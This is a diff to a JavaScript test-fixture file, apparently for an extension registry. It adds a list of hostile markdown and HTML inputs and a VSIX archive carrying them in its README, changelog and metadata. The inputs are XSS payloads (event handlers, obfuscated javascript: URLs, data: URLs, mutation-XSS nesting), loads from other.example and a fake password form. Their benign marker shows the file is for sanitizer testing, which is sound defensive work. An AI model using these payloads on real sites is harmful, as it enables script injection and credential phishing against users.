@@ -1,3 +1,4 @@
+import { vsix } from './archives.js';
 import { entry, IMAGE } from './entries.js';
 
 /** Markup that breaks out of text, attributes, titles and scripts, and leaves a trace if it runs. */
@@ -64,3 +65,38 @@ export const HOSTILE_REGISTRY = {
   'plugins/evil/drawing/1.0/icon.svg': SCRIPTED_SVG,
   ...entry('constructor/__proto__/1.0', { repository: ` \tJaVa\nScript:window.injected=1` }),
 };
+
+/** Each line tries to run a script, load from another host, or pass for part of the page. */
+export const HOSTILE_MARKDOWN = [
+  '<script>window.injected=1</script>',
+  '<img src=x onerror="window.injected=1">',
+  '<svg onload="window.injected=1"><a xlink:href="javascript:window.injected=1">svg</a></svg>',
+  `[link](${SCRIPT_URL}) <a href=" JaVa&#x09;Script:window.injected=1">tag</a>`,
+  '<a href="data:text/html,<script>window.injected=1</script>">data</a>',
+  '<iframe src="https://other.example/"></iframe><object data="//other.example/"></object>',
+  '<style>@import "https://other.example/a.css"; body { display: none }</style>',
+  '<p class="notice injected" style="position:fixed;background:url(//other.example/)">styled</p>',
+  '<form action="https://other.example/"><input name="password"><button>Log in</button></form>',
+  '<meta http-equiv="refresh" content="0;https://other.example/"><base href="https://other.example/">',
+  '<picture><source srcset="https://other.example/a.png"><img src="//other.example/b.png"></picture>',
+  '<video src="https://other.example/a.mp4" poster="https://other.example/a.png"></video>',
+  '<div id="search" data-copy data-address>clobber</div><details open ontoggle="window.injected=1"><summary>more</summary></details>',
+  '</div></section></main><noscript><p title="</noscript><img src=x onerror=window.injected=1>"></noscript>',
+  '![drawing](drawing.svg) ![pixel](https://other.example/pixel.png)',
+  '<math><mtext><table><mglyph><style><img src=x onerror="window.injected=1"></style></table></math>',
+].join('\n\n');
+
+export const HOSTILE_ARCHIVE = vsix('evil.archive@1.0.0', {
+  displayName: markup('archive name'),
+  description: `${markup('about')}\u0000\uffff]]>`,
+  license: markup('license'),
+  repository: SCRIPT_URL,
+  engine: markup('engine'),
+  icon: 'drawing.svg',
+  files: {
+    'README.md': HOSTILE_MARKDOWN,
+    'CHANGELOG.md': HOSTILE_MARKDOWN,
+    LICENSE: markup('licence text'),
+    'drawing.svg': SCRIPTED_SVG,
+  },
+});
